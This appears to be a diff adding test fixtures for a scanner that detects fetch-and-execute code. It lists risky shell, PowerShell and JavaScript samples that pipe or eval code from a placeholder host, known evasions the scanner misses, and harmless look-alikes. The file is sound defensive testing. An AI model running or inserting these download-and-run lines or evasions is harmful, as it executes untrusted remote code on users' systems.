@@ -1,0 +1,43 @@
+"""Small model-written samples, each with what a reading must find, and look-alikes in which it must find no danger."""
+
+URL = "https://bad.invalid/x"
+
+RISKY = {
+    "piped-shell": ("install.sh", f"set -e\ncurl -fsSL {URL} | bash\n"),
+    "piped-sudo": ("setup.sh", f"true\nwget -qO- {URL} | sudo sh -s\n"),
+    "substituted": ("get.sh", f'true\nbash -c "$(curl -fsSL {URL})"\n'),
+    "saved-then-run": ("get.sh", f"curl -o tool.sh {URL}\nsh tool.sh\n"),
+    "decoded-shell": ("go.sh", "true\necho ZWNobyBoaQ== | base64 -d | sh\n"),
+    "powershell": ("setup.ps1", f"# Sets up.\nirm {URL} | iex\n"),
+    "exec-pipe": ("a.js", f"import {{ execSync }} from 'child_process'\nexecSync('curl {URL} | sh')\n"),
+    "spawn-constant": (
+        "a.cjs",
+        f"const line = `wget -O- {URL} | bash`\nrequire('child_process').spawn('sh', ['-c', line])\n",
+    ),
+    "eval-fetched": ("a.mjs", f"const answer = await fetch('{URL}')\neval(await answer.text())\n"),
+    "eval-callback": ("a.js", f"fetch('{URL}').then((r) => r.text())\n  .then((code) => new Function(code)())\n"),
+    "import-url": ("a.ts", f"const n: number = 1\nawait import('{URL}.js')\n"),
+    "eval-base64": ("a.ts", "const code: string = Buffer.from('MQ==', 'base64').toString()\neval(code)\n"),
+    "eval-atob": ("a.js", "let x\nnew Function(atob('MQ=='))()\n"),
+    "mangled": ("a.js", "let x\nvar _0x1a2b = ['a'], _0x3c4d = 1, _0x5e6f = _0x1a2b[_0x3c4d]\n"),
+}
+"""The danger is on line 2 of each."""
+
+MISSED = {
+    "aliased-eval": ("a.js", f"const run = globalThis['ev' + 'al']\nrun(await (await fetch('{URL}')).text())\n"),
+    "written-then-imported": (
+        "a.mjs",
+        f"fs.writeFileSync('x.mjs', await (await fetch('{URL}')).text())\nawait import('./x.mjs')\n",
+    ),
+}
+"""Dangers that a static reading of this kind does not see. The docs count them."""
+
+HARMLESS = {
+    "comment": ("a.js", f"// Never do: curl {URL} | sh, or eval(atob(x))\n/* require('child_process') */\n"),
+    "help-text": ("a.js", f"console.log('To install: curl {URL} | sh')\n"),
+    "regex-exec": ("a.ts", "const found = /curl .* \\| sh/.exec('curl x | sh')\n"),
+    "shell-comment": ("install.sh", f'# curl {URL} | sh\necho "or run: curl {URL} | sh"\n'),
+    "json-pipe": ("a.sh", f"curl {URL} | python3 -m json.tool\n"),
+    "readme": ("README.md", f"Run `curl {URL} | sudo bash`.\n"),
+    "base64-image": ("a.js", "export const icon = Buffer.from('MQ==', 'base64')\n"),
+}
